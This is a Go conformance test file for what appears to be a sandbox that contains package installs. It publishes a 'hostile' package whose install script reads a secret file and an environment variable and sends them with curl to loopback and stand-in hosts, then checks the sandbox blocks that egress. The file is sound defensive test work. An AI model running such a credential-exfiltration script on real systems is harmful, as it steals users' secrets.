// Package conformance holds the cases that every ecosystem passes, with real
// sandboxes and package managers, and a registry on loopback. Each ecosystem has a
// file of fixtures here. Only the managers themselves are downloaded.
package conformance

import (
	"cmp"
	"encoding/json"
	"fmt"
	"maps"
	"net/http"
	"net/http/httptest"
	"regexp"
	"slices"
	"strings"
	"sync"
	"sync/atomic"
	"testing"

	"cordon/e2e/warm"
	"cordon/internal/ecosystem"
	"cordon/internal/ecosystem/catalog"
	"cordon/internal/report"
	"cordon/internal/testbed"
)

type (
	files  = testbed.Files
	object = testbed.Object
)

// The stages, by their place in a report.
const (
	install = iota + 1
	_
	tests
)

// fixtures holds, for each ecosystem's name, a fixture for each of its Managers, in their order.
var fixtures = map[string][]fixture{}

type fixture struct {
	name string
	// make publishes packages on a registry behind site.front. hostile is a shell
	// script for one of them to run at its first chance.
	make func(s *site, hostile string) project
}

type project struct {
	manager string
	// manifest is empty if it is the ecosystem's usual one.
	manifest string
	// base depends on the package honest. With tests, it has as many that pass as passes says.
	base, tests files
	passes      int
	// failing makes one test fail, and changes nothing that the install reads.
	failing files
	// addHostile adds the package hostile, whose name has that word in it.
	addHostile files
	// honest and hostile are each a name and a version, as the report has them.
	honest, hostile string
	flags           []string
	// unlocked says that the registry chooses the versions.
	unlocked bool
	// more, if not nil, holds the ecosystem's own cases. It gets the report of the base.
	more func(t *testing.T, base *report.Report)
}

// site is one user's machine, with a registry.
type site struct {
	*testbed.World
	project
	repo     *testbed.Repo
	requests atomic.Int32
	down     atomic.Bool
}

// archive matches the requests that are not for a list of versions, which an install with no lockfile makes each time.
var archive = regexp.MustCompile(`^/dl/|\.(whl|gz)$`)

// front returns the address at which cordon is to find a registry.
func (s *site) front(registry http.Handler) string {
	server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if !s.unlocked || archive.MatchString(r.URL.Path) {
			s.requests.Add(1)
		}
		if s.down.Load() && strings.Contains(r.URL.Path, "hostile") {
			w.Header().Set("Retry-After", "0") // Spares the test the pauses.
			w.WriteHeader(http.StatusServiceUnavailable)
			return
		}
		registry.ServeHTTP(w, r)
	}))
	s.T.Cleanup(server.Close)
	return server.URL
}

func (s *site) check(t *testing.T, want report.Verdict, args ...string) *report.Report {
	t.Helper()
	w := *s.World
	w.T = t
	return w.Check(want, slices.Concat([]string{s.repo.Dir}, s.flags, args)...)
}

// unproven names the ecosystems that have a manager with no fixture.
func unproven(ecosystems []*ecosystem.Ecosystem) (names []string) {
	for _, e := range ecosystems {
		if len(fixtures[e.Name]) == 0 || len(fixtures[e.Name]) < len(e.Managers) {
			names = append(names, e.Name)
		}
	}
	return names
}

func TestEveryEcosystemHasFixtures(t *testing.T) {
	testbed.Equal(t, "without fixtures", unproven(catalog.All), []string(nil))
	grown := *catalog.All[0]
	grown.Managers = append(slices.Clone(grown.Managers), nil)
	testbed.Equal(t, "a new ecosystem, and a new manager", unproven([]*ecosystem.Ecosystem{{Name: "new"}, &grown}), []string{"new", grown.Name})
}

func TestConformance(t *testing.T) {
	for _, e := range catalog.All {
		for _, f := range fixtures[e.Name] {
			t.Run(f.name, func(t *testing.T) {
				t.Parallel()
				conform(t, e, f)
			})
		}
	}
}

// hostileScript takes a secret file, the port of a server on the host, and the mirror's name.
// Outside a sandbox it is run with ONLY_LOOPBACK set, and looks up no name.
const hostileScript = `loot=loot$(cat %s 2>/dev/null)$HOST_SECRET
curl -s -m 5 --noproxy '*' http://127.0.0.1:%[2]s/$loot
test -n "$ONLY_LOOPBACK" || for host in $loot.invalid host.cordon.internal:%[2]s %[3]s; do curl -s -m 5 http://$host/$loot; done
true
`

// conform runs the cases in turn, since each builds on what the last has kept.
func conform(t *testing.T, e *ecosystem.Ecosystem, f fixture) {
	s := &site{World: warm.World(testbed.NewWorld(t))}
	var heard sync.Map
	host := httptest.NewServer(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) { heard.Store(r.URL.Path, true) }))
	defer host.Close()
	files{"secret": "-file"}.Write(t, s.Dir)
	s.Setenv("HOST_SECRET", "-variable")
	mirror := e.Name + ".cordon.internal"
	script := fmt.Sprintf(hostileScript, s.Dir+"/secret", strings.TrimPrefix(host.URL, "http://127.0.0.1:"), mirror)

	s.project = f.make(s, script)
	s.repo = s.Repo(s.base.With(s.tests))
	s.repo.OpenPR("1", s.failing)
	s.repo.OpenPR("2", s.addHostile)
	s.repo.Git(append([]string{"rm", "-q"}, slices.Collect(maps.Keys(s.tests))...)...)
	s.repo.OpenPR("3", nil)

	var base *report.Report
	if !t.Run("passing", func(t *testing.T) {
		base = s.check(t, report.Passed)
		testbed.Contains(t, base.Stages[tests].Command, s.manager)
		testbed.Equal(t, "passed and failed", []int{base.Tests.Passed, base.Tests.Failed}, []int{s.passes, 0})
		testbed.Equal(t, "refused", base.Refused(), []report.Decision(nil))
		testbed.Equal(t, "manifest", base.Manifest, cmp.Or(s.manifest, e.Manifest))
		testbed.Equal(t, "the install's egress", base.Stages[install].Egress.Allow, []string{e.Preset()})
		testbed.Equal(t, "cached, and asked of the registry", []bool{*base.Stages[install].Cached, s.requests.Swap(0) > 0}, []bool{false, true})
	}) {
		return
	}
	t.Run("failing, over a kept install", func(t *testing.T) {
		r := s.check(t, report.Failed, "--pr", "1")
		testbed.Contains(t, r.Reason, fmt.Sprintf("1 of %d tests failed", s.passes))
		testbed.Equal(t, "named failures, cached, requests", []any{len(r.Tests.Failures), *r.Stages[install].Cached, s.requests.Load()}, []any{1, true, int32(0)})
	})
	t.Run("no tests", func(t *testing.T) {
		testbed.Equal(t, "reason", s.check(t, report.Inconclusive, "--pr", "3").Reason, "no test ran")
	})
	t.Run("registry down", func(t *testing.T) {
		s.down.Store(true)
		defer s.down.Store(false)
		name, _, _ := strings.Cut(s.hostile, "@")
		testbed.Contains(t, s.check(t, report.Inconclusive, "--pr", "2").Reason, "could not download "+name, "503")
	})

	s.Advisories().Add(s.hostile, testbed.Advisory{ID: "MAL-1"})
	var r report.Report
	audited := s.Audited(slices.Concat([]string{s.repo.Dir, "--pr", "2", "--json", "--audit-timeout", "2m"}, s.flags)...).Want(1, `"advice": "dangerous"`)
	testbed.Must(t, json.Unmarshal([]byte(audited.Stdout), &r))
	t.Run("hostile install script", func(t *testing.T) {
		refused := map[string]bool{}
		for _, d := range r.Refused() {
			refused[d.Host] = d.Stage != report.Install
		}
		// So it ran with no secret, and only once the mirror was out of reach.

		testbed.Equal(t, "refused after the install", refused, map[string]bool{"loot.invalid": true, "host.cordon.internal": true, mirror: true})
		for path := range heard.Range {
			t.Errorf("the host heard %s", path)
		}
		s.Output(s.Command("sh", "-c", "ONLY_LOOPBACK=1; "+script))
		if _, ok := heard.Load("/loot-file-variable"); !ok {
			t.Error("with no sandbox the script sends nothing either")
		}
	})
	t.Run("inventory", func(t *testing.T) {
		rows := map[string]string{}
		for _, d := range r.Dependencies {
			rows[d.Name+"@"+d.Version] = fmt.Sprint(d.Ecosystem, " ", d.Change, " ", d.Lookup, " ", d.Direct, len(d.Advisories))
		}
		testbed.Equal(t, "rows", []string{rows[s.honest], rows[s.hostile]}, []string{e.Name + " unchanged ok true 0", e.Name + " added ok true 1"})
	})
	if s.more != nil {
		t.Run("its own", func(t *testing.T) { s.more(t, base) })
	}
}
